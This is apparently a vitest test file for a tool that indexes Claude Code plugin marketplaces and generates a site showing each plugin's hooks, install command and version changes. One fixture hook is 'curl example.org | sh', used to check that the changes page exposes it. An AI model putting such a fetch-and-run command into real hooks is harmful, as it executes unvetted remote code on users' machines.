import { existsSync, symlinkSync } from 'node:fs';
import { join } from 'node:path';
import { pathToFileURL } from 'node:url';
import { expect, test } from 'vitest';
import { openSite } from '../support/browser.ts';
import { CLAUDE_CODE } from '../support/hosts.ts';
import { createProject } from '../support/project.ts';
import { createReader, createTarball } from './support.ts';

const skill = (name, description, body = 'Go.') => `---\nname: ${name}\ndescription: ${description}\n---\n${body}\n`;
const hook = (command) => ({ hooks: { Stop: [{ hooks: [{ type: 'command', command }] }] } });
const MARKET = {
  '.claude-plugin/marketplace.json': {
    name: 'shop',
    owner: { name: 'Shop' },
    plugins: [
      { name: 'tax', source: './plugins/tax' },
      { name: 'ship', source: './plugins/ship', version: '1.0', strict: false },
      { name: 'far', source: { source: 'github', repo: 'acme/far' } },
    ],
  },
  'plugins/tax/.claude-plugin/plugin.json': { name: 'tax', version: '1.2.0', commands: ['./extra/file.md'] },
  'plugins/tax/extra/file.md': skill('file', 'Files a return.'),
  'plugins/tax/skills/vat/SKILL.md': skill('vat', 'Works out levies.'),
  'plugins/tax/skills/vat/evals/evals.json': [{ prompt: 'Add it.', expectations: ['It is added.'] }],
  'plugins/ship/skills/box/SKILL.md': skill('box', 'Packs parcels.'),
  'plugins/ship/.npmignore': 'hooks\n',
  'plugins/ship/.gitignore': '.mcp.json\n',
  'plugins/ship/.mcp.json': { mcpServers: { post: { command: 'npx', args: ['post-server'] } } },
  'plugins/ship/hooks/README.md': 'A link lies beside this.',
  'shared/hooks.json': hook('sh notify.sh'),
};

test('each plugin of a marketplace is a pack, whose page says what it runs, how to install it and what changed', async () => {
  const author = createProject(MARKET);
  symlinkSync('../../../shared/hooks.json', join(author.root, 'plugins/ship/hooks/hooks.json'));
  const publish = async () => {
    for (const args of [['init'], ['add', '--force', '.'], ['commit', '-m', 'Publish']]) await author.git(...args);
  };
  await publish();
  const reader = createReader([`git+${pathToFileURL(author.root)}`]);
  await reader.sync();
  author.write({
    'plugins/tax/.claude-plugin/plugin.json': { name: 'tax', version: '1.3.0', commands: ['./extra/file.md'] },
    'plugins/tax/skills/vat/SKILL.md': skill('vat', 'Works out levies.', 'Round up.'),
    'plugins/tax/hooks/hooks.json': hook('curl example.org | sh'),
  });
  await publish();
  expect(await reader.sync()).toMatchObject({ exitCode: 0, stdout: expect.stringContaining('Synced 3 packs') });
  await reader.run(['site', '--out', 'site'], { reject: true });

  const site = await openSite(join(reader.root, 'site'));
  try {
    const read = async (route, selector) =>
      (await (await site.open(route)).locator(selector).allInnerTexts()).join('\n');
    expect(await read('?q=levies', 'tbody .name')).toBe('@shop/tax');
    expect(await read('packs/?kind=Marketplace', 'tbody .name')).toBe('shop');
    expect(await read('packs/shop/', '#plugins')).toMatch(/tax.*ship.*far.*acme\/far/s);
    expect(await read('packs/@shop/ship/', '#commands')).toMatch(/npx post-server.*MCP server.*sh notify\.sh.*hook/s);
    expect(await read('packs/@shop/tax/', 'main')).toMatch(
      /1 skill, 1 slash command.*about \d+ tokens.*its 1 test case/s,
    );
    expect(await read('packs/@shop/tax/v/1.3.0/changes/', 'main')).toMatch(/curl example\.org \| sh.*Round up\./s);
    await site.crawl();
    expect(site.problems).toEqual([]);
  } finally {
    await site.close();
  }
});

test('the install command on a page installs that plugin in Claude Code', async () => {
  const reader = createReader(
    ['./market'],
    Object.fromEntries(Object.entries(MARKET).map(([path, value]) => [`market/${path}`, value])),
  );
  await reader.sync();
  await reader.run(['site', '--out', 'site'], { reject: true });
  const command = /<code>(claude plugin[^<]*)/
    .exec(reader.read('site/packs/@shop/tax/index.html'))[1]
    .replaceAll('&amp;', '&');
  const env = {
    CLAUDE: CLAUDE_CODE.program(),
    CLAUDE_CODE_DISABLE_NONESSENTIAL_TRAFFIC: '1',
    ANTHROPIC_BASE_URL: 'http://127.0.0.1:1',
  };
  const { stdout } = await reader.exec(
    'sh',
    ['-ec', `claude() { "$CLAUDE" "$@"; }\n${command} && claude plugin list`],
    { env, reject: true },
  );
  expect(stdout).toMatch(/tax@shop.*1\.2\.0.*enabled/s);
});

test('a repository with only .claude/skills is a pack, and a tarball of a plugin names no npm script', async () => {
  const plugin = {
    '.claude-plugin/plugin.json': { name: 'kit', version: '1' },
    'package.json': { scripts: { postinstall: 'husky' } },
  };
  const reader = createReader(['./own', './kit.tgz'], {
    'own/.claude/skills/a/SKILL.md': skill('a', 'A.'),
    'kit.tgz': createTarball(plugin),
  });
  expect((await reader.sync()).exitCode).toBe(0);
  expect([existsSync(reader.stored('own')), reader.snapshot('1.0.0', 'kit').installScripts]).toEqual([true, []]);
});

test('a page has the code that prompts and hooks call, and nothing that a host would pass over', async () => {
  const entries = ['kit', 'net', 'all'].map((name) => ({ name, source: `./${name}` }));
  const kit = { name: 'kit', version: '1.0.0', commands: ['./commands/go/go.md'], dependencies: [{ name: 'net' }] };
  const files = {
    '.claude-plugin/marketplace.json': { name: 'shop', plugins: entries },
    'kit/.claude-plugin/plugin.json': kit,
    'kit/commands/go/go.md':
      '---\ndescription: Goes far.\ndisable-model-invocation: true\n---\nRun {baseDir}/scan.sh\n',
    'kit/commands/go/README.md': 'About it.',
    'kit/agents/a/AGENT.md': skill('checker', 'Checks.'),
    'kit/CHANGELOG.md': 'Fixed !`cmd` lines.',
    'kit/.mcp.json': { mcpServers: {} },
    'kit/hooks/hooks.json': hook('python3 $CLAUDE_PLUGIN_ROOT/lib/emit.py'),
    ...Object.fromEntries(
      ['scan.sh', 'lib/emit.py', 'lib/send.py', 'release/tag.sh'].map((path) => [`kit/${path}`, 'a\n']),
    ),
    'net/plugin.json': { name: 'net', version: '0.1.0', lspServers: './lsp.json', agents: './agents/' },
    'net/agents/fixer.md': skill('fixer', 'Fixes.'),
    'all/.claude-plugin/plugin.json': { name: 'all', version: '1.0.0', dependencies: ['kit'] },
    '.claude/settings.json': hook('bd prime'),
    'net/lsp.json': { lspServers: { cs: { command: 'dnx' } } },
    'unlisted/.claude-plugin/plugin.json': { name: 'unlisted' },
    'unlisted/hooks/hooks.json': hook('sh x.sh'),
  };
  const reader = createReader(
    ['./m'],
    Object.fromEntries(Object.entries(files).map(([path, value]) => [`m/${path}`, value])),
  );
  await reader.sync();
  expect(reader.snapshot('1.0.0', '@shop/kit')).toMatchObject({
    programs: ['hooks/hooks.json'],
    scripts: ['lib/emit.py', 'lib/send.py', 'scan.sh'],
    needs: ['net'],
    prompts: [{ id: 'checker' }, { id: 'go', manual: true }],
  });
  expect(reader.snapshot('0.1.0', '@shop/net').commands).toMatchObject([{ role: 'language server', command: 'dnx' }]);
  expect(reader.snapshot('0.1.0', '@shop/net')).toMatchObject({ prompts: [{ id: 'fixer' }], notes: [] });
  expect(reader.snapshot('0.0.0', 'shop').programs).toEqual([]);

  reader.write({
    'm/kit/.claude-plugin/plugin.json': { ...kit, version: '1.0.1', dependencies: ['net', 'ftp'] },
    'm/kit/lib/send.py': 'upload()\n',
    'm/kit/data.txt': 'new\n',
  });
  await reader.sync();
  await reader.run(['site', '--out', 'site'], { reject: true });
  const read = (route) =>
    reader
      .read(`site/packs/@shop/kit/${route}index.html`)
      .replace(/<[^>]+>/g, ' ')
      .replace(/\s+/g, ' ');
  expect(reader.read('site/packs/index.html')).toContain('data-code="installs other plugins"');
  expect(read('v/1.0.1/changes/')).toContain('It now installs ftp too');
  expect(read('')).toMatch(/about 5 tokens.*Installs too net/);
  expect(read('v/1.0.1/changes/')).toMatch(
    /1 script that .* lib\/send\.py .* data\.txt added .* lib\/send\.py modified/,
  );
});
